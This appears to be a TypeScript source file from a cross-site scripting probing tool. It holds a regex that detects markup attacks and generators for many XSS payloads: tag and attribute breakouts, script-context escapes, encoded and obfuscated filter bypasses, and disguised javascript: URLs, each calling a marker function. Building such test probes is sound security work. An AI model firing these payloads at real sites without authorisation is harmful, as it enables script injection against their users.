import type { Scene } from "../probing.ts";
import { distinct, fullWidth, product } from "./text.ts";

/** How an attack example in docs or tests looks. */
export const MARKUP_ATTACK =
  /<\s*(script|iframe|svg|object)|\bon\w+\s*=|script\W*(%\w\w)*t?:|^\W*(data|vbscript):|alert\(/i;

/** Ways out of each place in a page where a value can land, each followed by a call of the marker function. */
export function markupProbes({ mark }: Scene): string[] {
  const run = `${mark}()`;
  const image = `<img src=x onerror=${run}>`;
  const script = `<script>${run}</script>`;
  const elements = [
    image,
    script,
    // The page's own next tag closes this one.
    `<img src=x onerror=${run} `,
    `<svg/onload=${run}>`,
    `<ScRiPt >${run}</sCrIpT >`,
    `<details open ontoggle="${run}">`,
    `<IMG\nSRC=x\nONERROR='${run}'>`,
    `<a href="javascript:${run}">x</a>`,
    `<a href=" java&#9;script:${run}">x</a>`,
    `<b onmouseover=${run}>x</b>`,
    `<img src="x"onerror ="${run}">`,
    `<iframe srcdoc="&lt;script&gt;${run}&lt;/script&gt;">`,
    `<scr<script>ipt>${run}</scr</script>ipt>`,
    `<scr<script></script>ipt>${run}</script\t>`,
    `<<b>img src=x onerror=${run}<b>>`,
    `<img src=x o onx=""nerror=${run}>`,
    `<img alt=">" src=x onerror=${run}>`,
  ];
  const attributes = ['"', "'", ""].flatMap((quote) => [
    `x${quote} onfocus=${quote}${run}`,
    `${quote}${quote} onfocus=${run} `,
  ]);
  const inScripts = ["'", '"', "`"].flatMap((quote) => [
    `${quote}+${run}+${quote}`,
    `\\${quote};${run};//`,
    `${quote});${run};//`,
  ]);
  return distinct([
    ...elements.slice(0, 3),
    ...attributes,
    ...product(['">', "'>", "</script>", "</title>", "</textarea>", "</style>", "-->", "</SCRIPT >"], [image]),
    ...inScripts,
    `1;${run}`,
    `\${${run}}`,
    `\n${run}//`,
    `&#39;);${run};//`,
    ...elements.slice(3),
    // An escape that replaces only the first of each character uses itself up on these.
    ...product(["<>&\"'", "<b></b>", "x\n"], [image, `" onfocus="${run}`, `' onfocus='${run}`]),
    // Decoded or normalized after the filter has run.
    ...[image, `" onfocus="${run}`].flatMap((text) => [
      encodeURIComponent(text),
      fullWidth(text),
      text.replaceAll("<", "&lt;").replaceAll(">", "&gt;").replaceAll('"', "&quot;"),
      text.replace(/[<>"]/g, (character) => `&#${character.charCodeAt(0)};`),
    ]),
    // `replace` copies the page's own text in place of these.
    `$\` onfocus=${run} `,
    `[x](javascript:${mark}\`\`)`,
    `[x](https://example.test/"onfocus="${mark}\`\`)`,
    `https://example.test/"onfocus="${run}`,
    `https://example.test/'onfocus='${run}`,
  ]);
}

/** Spellings of a script URL that a browser, or the HTML parser before it, reads as one. */
export function scriptUrls({ mark }: Scene): string[] {
  const ignored = ["\t", "\n", "\r", "&#9;", "&#x9;", "&#10;", "&#x0A;", "&#13;", "&Tab;", "&NewLine;", "&#0000009"];
  const colons = ["&colon;", "&#58;", "&#x3a;", "&#X3A;", "&#58", "&#0000058", "&#38;colon;", "&&#35;58;"];
  const schemes = [
    ...product(["", " ", "\u0001", "\n", "&#1;", "&#32;", "&Tab;"], ["javascript:", "JaVaScRiPt:"]),
    ...ignored.map((character) => "javascript:".replace("s", `${character}s`)),
    ...[...colons, "\t:", "&NewLine;:"].map((colon) => "javascript:".replace(":", colon)),
    ...product(["&#106;", "&#x6a;", "&#0000106", "&#38;#106;"], ["avascript:"]),
    "javajavascript:script:",
    "javascript://example.test/%0a",
    "javascript:/*https://example.test/*/",
    "javascript:\nhttps://example.test/\n",
  ];
  return product(schemes, [`${mark}()`]);
}
